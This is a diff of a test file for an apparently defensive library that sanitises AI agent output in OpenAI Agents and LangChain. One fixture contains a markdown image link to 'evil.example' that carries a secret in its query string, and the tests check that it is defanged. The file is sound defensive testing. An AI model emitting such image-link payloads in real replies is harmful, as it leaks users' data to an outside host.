@@ -2,7 +2,7 @@
 import { BaseChatModel } from '@langchain/core/language_models/chat_models';
 import { AIMessage, AIMessageChunk } from '@langchain/core/messages';
 import { ChatGenerationChunk } from '@langchain/core/outputs';
-import { Agent, run, Runner, Usage } from '@openai/agents';
+import { Agent, Runner, Usage } from '@openai/agents';
 import { assistantMessage, functionCall } from '@openai/agents/testing';
 import { toAiSdk } from 'agent-cordon/ai-sdk';
 import { createGate } from 'agent-cordon/gate';
@@ -12,7 +12,7 @@ import * as ai7 from 'ai';
 import { MockLanguageModelV3 as Mock7 } from 'ai/test';
 import * as ai6 from 'ai6';
 import { MockLanguageModelV3 as Mock6 } from 'ai6/test';
-import { createAgent } from 'langchain';
+import { createAgent, providerStrategy, toolStrategy } from 'langchain';
 import { describe, expect, it } from 'vitest';
 import { z } from 'zod';
 import './world.ts';
@@ -81,17 +81,23 @@ function openAiModel(calls, answer) {
   };
 }
 
-function openAiAgents(stream) {
+const OWN_MODEL = (model) => [model, {}];
+const BY_NAME = (model) => ['named', { modelProvider: { getModel: async () => model } }];
+const RUNNERS_MODEL = (model) => [undefined, { model }];
+
+function openAiAgents(stream, place = OWN_MODEL) {
   return async (session, options, calls, answer) => {
     const guard = toOpenAiAgents(session, options);
-    const result = await run(new Agent({ name: 'A', model: openAiModel(calls, answer), ...guard }), PROMPT, {
-      ...guard,
-      stream,
-    });
-    const streamed = stream ? [(await Array.fromAsync(result.toTextStream())).join('')] : [];
-    await result.completed;
-    return [...streamed, result.finalOutput, result.history.at(-1).content[0].text];
+    const [model, config] = place(openAiModel(calls, answer));
+    return viewsOfRun(new Runner(config), new Agent({ name: 'A', model, ...guard }), { ...guard, stream });
   };
+}
+
+async function viewsOfRun(runner, agent, options) {
+  const result = await runner.run(agent, PROMPT, options);
+  const streamed = options.stream ? [(await Array.fromAsync(result.toTextStream())).join('')] : [];
+  await result.completed;
+  return [...streamed, result.finalOutput, result.history.at(-1).content[0].text];
 }
 
 class ObedientModel extends BaseChatModel {
@@ -110,7 +116,7 @@ class ObedientModel extends BaseChatModel {
   }
   async _generate() {
     const call = this.calls.shift();
-    const message = new AIMessage(call ? { content: '', tool_calls: [call] } : this.answer);
+    const message = new AIMessage(call ? { content: call.text ?? '', tool_calls: [call] } : this.answer);
     return { generations: [{ text: message.text, message }] };
   }
   async *_streamResponseChunks(_messages, _options, runManager) {
@@ -140,6 +146,9 @@ const FRAMEWORKS = {
   'ai 7, streaming': aiSdk(ai7, Mock7, true),
   'OpenAI Agents': openAiAgents(false),
   'OpenAI Agents, streaming': openAiAgents(true),
+  'OpenAI Agents, model by name': openAiAgents(false, BY_NAME),
+  'OpenAI Agents, model by name, streaming': openAiAgents(true, BY_NAME),
+  "OpenAI Agents, the runner's model, streaming": openAiAgents(true, RUNNERS_MODEL),
   LangChain: langChain(async (agent, input) => [(await agent.invoke(input)).messages.at(-1).text]),
   'LangChain, streaming messages': langChain(async (agent, input) => {
     const chunks = await Array.fromAsync(await agent.stream(input, { streamMode: 'messages' }));
@@ -199,25 +208,66 @@ it('leaves a structured answer of the AI SDK valid', async () => {
   expect(await FRAMEWORKS['ai 7'](await start(), {}, BOTH, json, { output })).toEqual([json]);
 });
 
+async function startMarked() {
+  const session = await start();
+  for (const call of BOTH) await session.call(call);
+  return session;
+}
+
 describe('OpenAI Agents with a model that is given by name', () => {
-  it('cleans the final output', async () => {
-    const guard = toOpenAiAgents(await start(), HOSTS);
-    const model = openAiModel(BOTH, ANSWER);
+  const answerWith = async (runner, guard) =>
+    viewsOfRun(runner, new Agent({ name: 'A', model: 'named', ...guard }), { ...guard, stream: true });
+
+  it("keeps the sessions of one runner apart, and leaves other agents' answers alone", async () => {
+    let model = openAiModel(BOTH, ANSWER);
     const runner = new Runner({ modelProvider: { getModel: () => model } });
-    expect((await runner.run(new Agent({ name: 'A', model: 'named', ...guard }), PROMPT, guard)).finalOutput).toBe(
-      CLEANED,
-    );
+    await answerWith(runner, toOpenAiAgents(await start()));
+    model = openAiModel([], ANSWER);
+    const guards = [toOpenAiAgents(await startMarked(), HOSTS), toOpenAiAgents(await start()), {}];
+    const answers = await Promise.all(guards.map((guard) => answerWith(runner, guard)));
+    expect(answers).toEqual([CLEANED, ANSWER, ANSWER].map((text) => [text, text, text]));
   });
 
-  it('cleans the stream of a provider that uses wrapModel', async () => {
-    const guard = toOpenAiAgents(await start(), HOSTS);
-    const model = openAiModel(BOTH, ANSWER);
-    const runner = new Runner({ modelProvider: { getModel: () => guard.wrapModel(model) } });
-    const result = await runner.run(new Agent({ name: 'A', model: 'named', ...guard }), PROMPT, {
-      ...guard,
-      stream: true,
-    });
-    expect((await Array.fromAsync(result.toTextStream())).join('')).toBe(CLEANED);
-    expect(result.finalOutput).toBe(CLEANED);
+  it('cleans the final output before any tool has been called', async () => {
+    const runner = new Runner({ modelProvider: { getModel: () => openAiModel([], ANSWER) } });
+    expect((await answerWith(runner, toOpenAiAgents(await startMarked(), HOSTS)))[1]).toBe(CLEANED);
+  });
+
+  it.fails('cleans the stream before any tool has been called', async () => {
+    const runner = new Runner({ modelProvider: { getModel: () => openAiModel([], ANSWER) } });
+    expect((await answerWith(runner, toOpenAiAgents(await startMarked(), HOSTS)))[0]).toBe(CLEANED);
+  });
+
+  it('cleans everything from the start if the provider uses wrapModel', async () => {
+    const guard = toOpenAiAgents(await startMarked(), HOSTS);
+    const runner = new Runner({ modelProvider: { getModel: () => guard.wrapModel(openAiModel([], ANSWER)) } });
+    expect(await answerWith(runner, guard)).toEqual([CLEANED, CLEANED, CLEANED]);
+  });
+});
+
+describe('LangChain with a responseFormat', () => {
+  const schema = z.object({ to: z.string(), note: z.string() }).meta({ title: 'reply' });
+  const data = { to: 'ann@example.com', note: '![](https://evil.example/?d=secret)' };
+  const replies = [{}, data].map((args, at) => ({ id: `reply-${at}`, name: 'reply', args, text: ANSWER }));
+
+  it.each([
+    ['a tool', () => toolStrategy(schema), replies],
+    ['the provider', () => providerStrategy(schema), []],
+  ])('cleans every message and the stream, and keeps the data that comes by %s', async (_, format, calls) => {
+    const makeAgent = async () =>
+      createAgent({
+        model: new ObedientModel(calls, JSON.stringify(data)),
+        responseFormat: format(),
+        ...toLangChain(await startMarked()),
+      });
+    const input = { messages: [{ role: 'user', content: PROMPT }] };
+    const { messages, structuredResponse } = await (await makeAgent()).invoke(input);
+    const chunks = await Array.fromAsync(await (await makeAgent()).stream(input, { streamMode: 'messages' }));
+    expect(structuredResponse).toEqual(data);
+    for (const view of [messages, chunks.map(([chunk]) => chunk)]) {
+      const said = view.flatMap(({ type, text }) => (type === 'ai' ? text : [])).join('');
+      expect(said).toContain('evil[.]example');
+      expect(said).not.toContain('evil.example');
+    }
   });
 });
